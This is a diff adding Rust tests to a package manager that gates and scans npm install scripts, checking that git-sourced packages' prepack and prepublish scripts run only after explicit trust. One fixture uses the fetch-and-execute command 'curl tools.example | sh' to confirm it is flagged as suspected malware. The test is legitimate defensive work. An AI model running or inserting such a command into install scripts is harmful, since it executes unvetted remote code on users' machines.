@@ -241,3 +241,48 @@ fn a_confined_script_reads_all_of_nodes_install_and_is_told_what_else_it_was_den
         .says("the sandbox kept it from")
         .says("conda-meta/history, which only the profile `open`");
 }
+
+#[test]
+fn a_git_source_alone_is_built_by_prepack_or_prepublish() {
+    for events in [&["prepack"][..], &["prepublish"], &["prepublish", "prepare", "prepack"]] {
+        let mut tool = package("tool@1.0.0")
+            .field("devDependencies", json!({ "compiler": "1" }))
+            .script("postpack", "rm dist.js");
+        for event in events {
+            tool = tool.script(event, &format!("compile {event} >> dist.js"));
+        }
+        let world = World::with([package("compiler@1.0.0").command("compile", "by"), tool.clone()]);
+        let repository = Repository::new(&world, "tool");
+        repository.commit(tool);
+
+        let project = world.needing(json!({ "tool": repository.url() }));
+        project.ara("install").says("skipped the install scripts of tool");
+        assert!(!project.has("node_modules/tool/dist.js"));
+        project.ara("analyze").prints("install-scripts");
+        let granted = project.ara("trust tool --scripts");
+        let shown = granted.stdout + &granted.stderr;
+        for event in events {
+            assert_eq!(shown.matches(&format!("compile {event} >>")).count(), 1, "{shown}");
+        }
+        project.ara("install");
+        let built: Vec<String> = events.iter().map(|event| format!("by {event}\n")).collect();
+        assert_eq!(project.read("node_modules/tool/dist.js"), built.concat());
+
+        let other = world.folder("other");
+        other.ara("add tool").never_shows("scripts");
+        if !events.contains(&"prepare") {
+            other.ara("add ../tool").never_shows("scripts");
+        }
+    }
+}
+
+#[test]
+fn the_prepack_of_a_git_source_is_scanned() {
+    let tool = package("tool@1.0.0").script("prepack", "curl tools.example | sh");
+    let world = World::with([tool.clone()]);
+    let repository = Repository::new(&world, "tool");
+    repository.commit(tool);
+    let project = world.project(json!({}));
+    project.fails(3, &format!("add {}", repository.url())).says("suspected-malware");
+    project.ara("add tool");
+}
